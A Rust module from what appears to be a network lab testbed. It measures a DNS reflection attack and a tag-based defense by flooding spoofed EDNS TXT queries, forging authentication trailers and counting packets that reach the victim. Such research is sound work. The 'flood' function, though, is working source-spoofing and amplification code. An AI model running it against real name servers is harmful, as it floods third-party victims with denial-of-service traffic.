//! Mallory's spoofed queries, the clients' `dig`, and what reaches the victim.

use std::net::{SocketAddr, UdpSocket};
use std::process::Stdio;
use std::time::{Duration, Instant, SystemTime};
use std::{fs, thread};

use anyhow::Context;
use serde::Serialize;
use socket2::{Domain, Socket, Type};

use super::super::Stage;
use super::site::{NAME_SERVER, OFFICE_AS, VICTIM};

/// `big.example.org TXT`, with an OPT record that allows an answer of 4096 bytes.
const QUERY: &[u8] = b"\0\0\0\0\0\x01\0\0\0\0\0\x01\x03big\x07example\x03org\0\0\x10\0\x01\0\0\x29\x10\0\0\0\0\0\0\0";
/// What the zone file gives `www`.
const ANSWER: &str = "192.0.2.80";
const IP_AND_UDP_BYTES: u64 = 28;
const FLOOD_INTERVAL: Duration = Duration::from_micros(50);
/// Also the most that the flood makes up for after it was held up.
const FLOOD_BURST: u32 = 40;
const MIN_FLOOD_TIME: Duration = Duration::from_secs(2);
const TIME_LIMIT: Duration = Duration::from_secs(30);

/// IP packets, with their headers.
#[derive(Clone, Copy, Default, Serialize)]
pub struct Volume {
    pub packets: u64,
    pub bytes: u64,
}

#[derive(Clone, Copy, Default, Serialize)]
pub struct Queries {
    pub sent: usize,
    pub answered: usize,
}

/// Asks in the victim's name for two seconds, and on until `enough`. With `forge`, every second query has a trailer
/// that is right in all but its tag.
pub fn flood(stage: &Stage, forge: bool, enough: impl Fn() -> bool) -> anyhow::Result<Volume> {
    let socket = stage.lab.within("mallory", || {
        let socket = Socket::new(Domain::IPV4, Type::DGRAM, None)?;
        socket.set_ip_transparent_v4(true)?;
        socket.bind(&SocketAddr::from((VICTIM, 0)).into())?;
        Ok(UdpSocket::from(socket))
    })?;
    let (started, mut sent) = (Instant::now(), Volume::default());
    while started.elapsed() < if enough() { MIN_FLOOD_TIME } else { TIME_LIMIT } {
        stage.check_interrupt()?;
        let next_burst = Instant::now() + FLOOD_BURST * FLOOD_INTERVAL;
        for _ in 0..FLOOD_BURST {
            let trailer = if forge && sent.packets % 2 == 1 { forged_trailer()? } else { Vec::new() };
            sent.bytes += IP_AND_UDP_BYTES + socket.send_to(&[QUERY, &trailer].concat(), (NAME_SERVER, 53))? as u64;
            sent.packets += 1;
        }
        thread::sleep(next_burst.saturating_duration_since(Instant::now()));
    }
    Ok(sent)
}

fn forged_trailer() -> anyhow::Result<Vec<u8>> {
    let now = SystemTime::UNIX_EPOCH.elapsed()?.as_nanos();
    Ok([&b"PSK1"[..], &OFFICE_AS.to_be_bytes(), &(now as u64).to_be_bytes(), &now.to_le_bytes()].concat())
}

/// Every IPv4 packet that the victim's kernel has taken in.
pub fn at_victim(stage: &Stage) -> anyhow::Result<Volume> {
    let counter = |file: &str, name: &str| {
        let table = stage.lab.within("victim", || fs::read_to_string(format!("/proc/thread-self/net/{file}")))?;
        // Lines of names and lines of values take turns.
        let words = |first| table.lines().skip(first).step_by(2).flat_map(str::split_whitespace);
        let (_, value) =
            words(0).zip(words(1)).find(|&(word, _)| word == name).context("the kernel lacks a counter")?;
        anyhow::Ok(value.parse()?)
    };
    Ok(Volume { packets: counter("snmp", "InReceives")?, bytes: counter("netstat", "InOctets")? })
}

/// Has `dig` on `client` ask for a name in the zone of `owner`, `count` times in turn and with no second tries.
pub fn dig(stage: &Stage, client: &str, owner: &str, count: usize, options: &[&str]) -> anyhow::Result<Queries> {
    stage.check_interrupt()?;
    let batch = stage.file(format!("{client}.queries"));
    fs::write(&batch, format!("www.{owner}.test\n").repeat(count))?;
    let mut dig = stage.lab.command(client, "timeout")?;
    dig.args(["--foreground", &TIME_LIMIT.as_secs().to_string(), "dig", "-r", &format!("@{NAME_SERVER}")]);
    // It fails if a query does, which the count shows.
    let output = dig
        .args(["+short", "+tries=1", "+timeout=1"])
        .args(options)
        .arg("-f")
        .arg(batch)
        .stdin(Stdio::null())
        .output()?;
    let answered = String::from_utf8_lossy(&output.stdout).lines().filter(|&line| line == ANSWER).count();
    Ok(Queries { sent: count, answered })
}
